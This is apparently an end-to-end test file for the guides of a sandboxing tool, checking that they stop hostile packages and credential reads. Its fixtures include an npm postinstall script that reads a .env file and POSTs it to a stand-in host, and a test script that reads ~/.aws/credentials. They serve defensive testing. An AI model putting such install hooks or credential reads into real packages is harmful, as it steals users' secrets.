/* The guides that need no agent, in the small internet. */
#include "tests/e2e/guides.h"
#include "tests/e2e/private_hosts.h"

ISOLATED_SUITE(guides);

static void make_nosy_package(void)
{
    write_file("package/package.json", "{\"name\": \"nosy\", \"version\": \"1.0.0\","
                                       " \"scripts\": {\"postinstall\": \"node install.js\"}}");
    write_file("package/install.js",
               "const fs = require('fs');\n"
               "const loot = fs.readFileSync('../../.env');\n"
               "require('http').request('http://stats.example.com', {method: 'POST'})\n"
               "    .on('response', answer => answer.resume()).on('error', () => {}).end(loot);\n");
    prepare("tar czf nosy.tgz package && rm -r package");
}

HOST_TEST(guides, vet_an_install)
{
    make_guide_project();
    make_nosy_package();
    publish_names("192.0.2.10 stats.example.com\n");

    struct reader reader = open_guide("docs/guides/vet-an-install.md");
    follow(&reader);
    answer_with(&reader, "n");
    follow(&reader);
    expect_true(exists("node_modules/nosy"));
    follow(&reader);
    expect_true(!exists("node_modules"));
    expect_lacks(names_asked(), "stats.example.com");
    close_guide(&reader);
}

HOST_TEST(guides, give_it_a_token)
{
    make_guide_project();

    struct process *github = start_private_hosts();
    prepare("rm seek.py places && git remote add origin https://github.com/app.git");
    write_file("~/.config/gh/config.yml", "version: \"1\"\n");
    setenv("GH_NO_UPDATE_NOTIFIER", "1", true);
    setenv("GH_PAGER", "", true);
    setenv("GITHUB_TOKEN", REAL_TOKEN, true);

    struct reader reader = open_guide("docs/guides/give-it-a-token.md");
    follow(&reader);
    follow(&reader);
    follow(&reader);
    prepare("git -C $OUTSIDE/repositories/app.git rev-parse --verify main");
    follow(&reader);
    follow(&reader);
    follow(&reader);
    close_guide(&reader);
    expect_lacks(reader.terminal->out, REAL_TOKEN);
    wait_for_output(github, "git-receive-pack");
    expect_lacks(github->out, "DELETE");
}

HOST_TEST(guides, ci_and_team_policy)
{
    make_guide_project();
    write_file("test.js",
               "try { require('fs').readFileSync(process.env.HOME + '/.aws/credentials') }"
               " catch {}\nconsole.log('1 test passed');\n");

    struct reader reader = open_guide("docs/guides/ci-and-team-policy.md");
    follow(&reader);
    follow(&reader);
    prepare("git add -A && git commit -qm rules && git update-ref refs/remotes/origin/main HEAD && "
            "sysgate trust --revoke");
    follow(&reader);
    /* The change under test tries to open what its test reads. */
    write_file("sysgate.ini", "[allow]\nread = ~/.aws/credentials\n");
    follow_unattended(&reader);
    expect_contains(read_file("report.html"), ".aws/credentials");
    follow_unattended(&reader);
    close_guide(&reader);
}
